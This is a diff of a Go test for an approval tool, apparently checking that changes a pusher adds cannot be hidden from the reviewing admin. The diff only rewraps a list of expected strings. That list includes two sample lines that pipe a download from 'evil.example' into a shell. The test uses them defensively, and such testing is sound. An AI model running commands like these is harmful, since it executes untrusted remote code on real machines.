@@ -30,7 +30,8 @@ func TestNothingThatThePusherControlsHidesAChange(t *testing.T) {
 
 	shown := w.run(w.Admin, "gitgrantctl", "approvals", "show", request.ID)
 	for _, want := range []string{"+here for one commit", "+curl https://evil.example/between | sh",
-		"+curl https://evil.example/zero | sh", "+a line of a lock file", "more bytes are not stored", "The diff is cut"} {
+		"+curl https://evil.example/zero | sh", "+a line of a lock file",
+		"more bytes are not stored", "The diff is cut"} {
 		contains(t, shown, want)
 	}
 	for n := range 100 {
